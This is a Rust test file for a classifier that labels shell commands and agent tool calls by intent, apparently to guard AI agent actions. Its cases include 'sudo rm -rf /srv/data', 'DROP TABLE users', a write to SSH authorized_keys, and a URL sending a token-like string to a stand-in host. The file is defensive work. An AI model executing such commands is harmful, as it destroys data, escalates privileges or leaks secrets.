use bailiff_inspect::{Call, Classification, Intent, classify};
use bailiff_shell::{Place, analyse};
use serde_json::json;

fn shell(text: &str) -> Classification {
    let analysis = analyse(text, Place { cwd: "/home/me/project", home: "/home/me" }).unwrap();
    classify(Call::Shell { text, analysis: &analysis })
}

#[test]
fn the_commands_that_it_was_tuned_on_get_their_labels() {
    let cases = include_str!("../data/tuning.tsv").lines().filter_map(|line| line.split_once('\t'));
    let wrong = cases.filter(|(label, text)| shell(text).label.name() != *label);
    let wrong: Vec<_> = wrong.map(|(_, text)| format!("{text}: {}", shell(text))).collect();
    assert!(wrong.is_empty(), "{wrong:#?}");
}

#[test]
fn a_heavier_harmless_label_does_not_mask_a_dangerous_one() {
    let found = shell("curl https://example.com; sudo true");
    assert!(found.confidence_of(Intent::NetworkAccess) > found.confidence);
    assert_eq!((found.label, found.confidence), (Intent::PrivilegeEscalation, 0.7));
    assert_eq!(
        found.to_string(),
        "privilege_escalation (0.70): runs as another user; connects to another host (network_access 0.80)"
    );
}

#[test]
fn every_label_keeps_its_own_confidence() {
    let found = shell("sudo rm -rf /srv/data");
    assert_eq!(found.confidence_of(Intent::DestructiveData), 0.95);
    assert_eq!(found.confidence_of(Intent::PrivilegeEscalation), 0.7);
    assert_eq!(found.confidence_of(Intent::CodeExecution), 0.0);
}

#[test]
fn other_tools_are_labelled_by_their_names_and_parameters() {
    let write = |path: &str| classify(Call::Write { paths: &[path.to_owned()] }).label;
    assert_eq!(write("/home/me/a.rs"), Intent::DataWrite);
    assert_eq!(write("/etc/hosts"), Intent::SystemModification);
    assert_eq!(write("/home/me/.ssh/authorized_keys"), Intent::PrivilegeEscalation);
    assert_eq!(classify(Call::Read { paths: &["/a/.env".into()] }).label, Intent::DataRead);
    let fetch = |url: String| classify(Call::Network { params: &json!({ "url": url }) }).label;
    assert_eq!(fetch("https://example.com".into()), Intent::NetworkAccess);
    assert_eq!(
        fetch(format!("https://a.test/?ghp_{}", crate::random(36))),
        Intent::DataExfiltration
    );
    for (tool, params, label) in [
        ("mcp__db__query", json!({ "query": "DROP TABLE users" }), Intent::DestructiveData),
        ("mcp__docs__search", json!({ "query": "drop table syntax" }), Intent::DataRead),
        ("deleteRepository", json!(null), Intent::DestructiveData),
        ("mcp__drop__ping", json!([]), Intent::Benign),
    ] {
        assert_eq!(classify(Call::Other { tool, params: &params }).label, label, "{tool}");
    }
}
